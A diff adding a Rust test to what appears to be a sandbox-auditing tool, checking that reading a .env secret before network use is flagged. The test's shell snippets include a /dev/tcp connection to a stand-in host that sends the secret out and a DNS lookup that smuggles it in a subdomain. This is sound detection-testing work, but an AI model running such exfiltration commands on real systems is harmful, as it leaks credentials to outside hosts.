@@ -86,6 +86,21 @@ fn a_connection_that_is_closed_at_once_is_still_its_processs() {
 }
 
 #[test]
+fn a_secret_that_goes_into_an_earlier_connection_is_seen_and_a_look_up_alone_is_not_the_network() {
+    let script = r#"
+        echo A=1 >.env
+        found() {
+            rm -f ../a.deed; deed run -o ../a.deed --allow-host a.test:7 -- bash -c "$1" >/dev/null
+            echo $(deed verify ../a.deed | sed -nE 's/^(MATCHED|UNKNOWN) \S+ ([a-z-]+).*/\1:\2/p')
+        }
+        found 'exec 3<>/dev/tcp/a.test/7; echo hi >&3; read -u 3; read <.env; echo $REPLY >&3'
+        found 'cat .env; getent hosts a.test'
+        found 'getent hosts $(tr -d = <.env).b.test || true'"#;
+    let both = "MATCHED:secret-then-network MATCHED:secret-read";
+    online(&Scene::new(), script).is(&[both, "MATCHED:secret-read", both]);
+}
+
+#[test]
 fn nodes_fetch_reaches_a_host() {
     let script = r#"
         deed run -o ../a.deed --allow-host a.test -- env -u NODE_USE_ENV_PROXY node -e '
